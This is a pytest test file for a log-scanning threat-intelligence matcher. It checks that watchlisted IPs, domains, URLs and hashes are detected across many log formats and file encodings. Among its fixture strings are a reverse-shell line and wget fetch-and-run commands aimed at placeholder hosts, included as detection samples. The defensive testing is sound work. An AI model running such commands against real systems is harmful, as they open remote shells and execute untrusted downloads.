import bz2
import gzip
import io
import lzma

import pytest

from vedette_client.scanning import logs
from vedette_client.scanning.matcher import Matcher
from vedette_client.scanning.watchlist import Watchlist
from vedette_schema.feeds import ListException
from vedette_schema.indicators import indicator_id

IP, RANGE, IP6, RANGE6 = "203.0.113.5", "198.51.100.0/25", "2001:db8::5", "2001:db8:7::/48"
DOMAIN, URL, HASH = "evil.example", "https://host.example/a.exe?x=1", "ab12" * 16
OTHERS = ["invoice.zip", "xn--bcher-kva.example", "http://192.0.2.9:81/m"]
EXCEPTIONS = [
    ListException(indicator_id("ok.evil.example"), True),
    ListException(indicator_id("top.evil.example"), False),
    ListException(indicator_id("http://evil.example/fine"), False),
    ListException(indicator_id("friend@evil.example"), False),
]


def entries(line):
    listed = [IP, RANGE, IP6, RANGE6, DOMAIN, URL, HASH, *OTHERS]
    rows = [f"{value},any,10,c2,2026-01-01,2026-01-02" for value in listed]
    hits = Matcher(Watchlist(rows, EXCEPTIONS)).hits(line)
    return [match.listed_as for hit in hits for match in hit.matches]


HOLDING = {
    IP: [
        "Failed password for root from 203.0.113.5 port 22",
        "Disconnected from invalid user build 203.0.113.5 port 22",
        "SRC=203.0.113.5 DST=10.0.0.1",
        '{"version":"1.1","ip":"203.0.113.5"}',
        r'{"m":"{\"a\":\"x\n203.0.113.5\"}"}',
        "1,203.0.113.5,x",
        "from 203.0.113.5.",
        "unknown[203.0.113.5]:25",
        "client 203.0.113.5#53:",
        "IP 203.0.113.5.443 > 10.0.0.1.5000:",
        "203.0.113.5->10.0.0.1",
        "10.0.0.1-203.0.113.5",
        "TCP_MISS/200 HIER_DIRECT/203.0.113.5 text/html",
        "alice/203.0.113.5:1194",
        "GET /api/hosts/203.0.113.5",
        "sh -i >& /dev/tcp/203.0.113.5/4444",
        "wget http://203.0.113.5/bins/x",
        "[::ffff:203.0.113.5]:80",
        "::ffff:cb00:7105",
        "203.000.113.005",
        "“203.0.113.5”",
        "src:203.0.113.5:80",
        "12:30:45:203.0.113.5",
        "203.0.113[.]5",
        "\x1b[31m203.0.113.5\x1b[0m",
        "?q=ping%20203.0.113.5",
        "Deny tcp src internet/203.0.113.5",
        "alice/203.0.113.5 MULTI: Learn",
        "203.0.113.5_443",
        "conn 203.0.113.5-51234 closed",
        "GET /x?ip=203.0.113.5+foo",
        "DHCP release 203.0.113.5",
        "203.0.113.5.51234 10.0.0.1.22 ESTABLISHED",
        "/var/log/203.0.113.5/syslog",
        "ip.addr==203.0.113.5",
        "session-203.0.113.5",
        "Chrome/203.0.113.5 from 203.0.113.5",
    ],
    RANGE: ["from 198.51.100.127:80"],
    IP6: [
        "[2001:DB8:0:0:0:0:0:5]:443",
        "SRC=2001:0db8:0000:0000:0000:0000:0000:0005",
        "src:2001:db8::5: closed",
        "[IPv6:2001:db8::5]",
        "2001:db8::5.443",
        "2001:db8::5:51234",
        "2001:db8::5%eth0",
        "?ip=2001%3Adb8%3A%3A5",
        "http://[2001:db8::5]/x",
    ],
    RANGE6: ["2001:db8:7:1::9"],
    DOMAIN: [
        "query[A] A.B.Evil.Example. from 10.0.0.1",
        "CONNECT evil.example:443",
        "from=<bob@evil.example>",
        "https://u:p@evil.example:8443/x",
        "hxxp://evil[.]example/",
        "https://good.example/?to=http%3A%2F%2Fevil.example%2F",
        "(3)www(4)evil(7)example(0)",
        "a.top.evil.example",
        "?to=x%0Aevil%2Eexample",
        "evil.example...done",
    ],
    URL: [
        "GET https://HOST.example:443/a.exe?x=1#top HTTP/1.1",
        r'{"u":"https:\/\/host.example\/a.exe?x=1"}',
        "1,https://host.example/a.exe?x=1,200",
        "(see https://host.example/a.exe?x=1).",
        "host.example/a.exe?x=1",
    ],
    HASH: [f"MD5={'0' * 32},SHA256={HASH.upper()}", f"/dl/{HASH}.bin"],
    "invoice.zip": ["https://invoice.zip/"],
    "xn--bcher-kva.example": ["www.bücher.example", "?to=b%C3%BCcher.example"],
    "http://192.0.2.9:81/m": ["wget http://192.0.2.9:81/m;sh m"],
}


@pytest.mark.parametrize(
    ("entry", "line"), [(entry, line) for entry, lines in HOLDING.items() for line in lines]
)
def test_a_listed_value_is_found_as_logs_write_it(entry, line):
    assert entries(line) == [entry]


@pytest.mark.parametrize(
    "line",
    [
        "203.0.113.50 1203.0.113.5 1.203.0.113.5 203.0.113.5a 198.51.100.128 198.51.100.1000",
        "Mozilla/5.0 Chrome/203.0.113.5 Safari/537.36",
        'v203.0.113.5 Version=203.0.113.5 {"appVersion": "203.0.113.5"} version 203.0.113.5',
        "libfoo-203.0.113.5 203.0.113.5-1ubuntu2 foo_203.0.113.5.tar.gz foo==203.0.113.5",
        "agent 203.0.113.5.1 GET /lib/203.0.113.5/app.js",
        "203.0.113.5.in-addr.arpa 2001:db8::50 2001:db8::5:1 12:00:05 aa:bb:cc:dd:ee:ff",
        "notevil.example not-evil.example evil.example.org evil.examples GET /files/invoice.zip",
        "ok.evil.example a.ok.evil.example https://top.evil.example/x",
        "http://evil.example/fine to=<friend@evil.example>",
        "host.example https://host.example/a.exe?x=12 https://host.example/a.exe?x=1&y=2",
        "https://host.example:8443/a.exe?x=1 http://192.0.2.9/m http://192.0.2.9:81/m2",
        f"{HASH}00 x{HASH}",
    ],
)
def test_what_only_resembles_a_listed_value_or_is_protected_is_not_found(line):
    assert entries(line) == []


def test_what_repeats_between_lines_and_blocks_is_found_each_time():
    matcher = Matcher(Watchlist([f"{IP},ip,10,c2,2026-01-01,2026-01-02"], []))
    block = f'a "from {IP}" b\na "Chrome/{IP}" b\n"version" "{IP}"\nc "from {IP}"\n{IP}'
    assert not list(matcher.hits("a from b c"))
    for _ in range(2):
        assert [hit.number for hit in matcher.hits(block)] == [0, 3, 4]


@pytest.mark.parametrize("count", [3, 100])
def test_few_or_many_hits_in_a_block_keep_their_lines(count):
    matcher = Matcher(Watchlist([f"{RANGE},ip,10,c2,2026-01-01,2026-01-02"], []))
    lines = [f"é from={net}.{n}" for n in range(count) for net in ("192.0.2", "198.51.100")]
    found = [(hit.number, hit.line) for hit in matcher.hits("\n".join(lines))]
    assert found == list(enumerate(lines))[1::2]


def read(content):
    return "\n".join(logs.blocks(io.BufferedReader(io.BytesIO(content))))


TEXT = "één\n\ntwo"


@pytest.mark.parametrize(
    "content",
    [
        TEXT.replace("\n", "\r\n").encode("utf-8-sig") + b"\r\n",
        TEXT.replace("\n", "\r").encode(),
        TEXT.encode("utf-16"),
        TEXT.encode("utf-16-le"),
        bytes(5000) + TEXT.encode(),
        gzip.compress(TEXT.encode("utf-16")),
        gzip.compress(TEXT[:5].encode()) + gzip.compress(TEXT[5:].encode()),
        bz2.compress(TEXT.encode()),
        lzma.compress(TEXT.encode()),
    ],
    ids=range(9),
)
def test_a_log_reads_the_same_however_it_was_saved(content):
    assert read(content) == TEXT


def test_no_line_is_cut_between_blocks():
    text = "\n".join(["x" * 600_000, *map(str, range(99_000))])
    assert read(text.encode()) == text


@pytest.mark.parametrize("content", [b"PK\x03\x04", gzip.compress(b"a\n" * 99)[:-9]], ids=range(2))
def test_an_archive_or_a_damaged_file_is_an_error(content):
    with pytest.raises(logs.UnreadableLog):
        read(content)
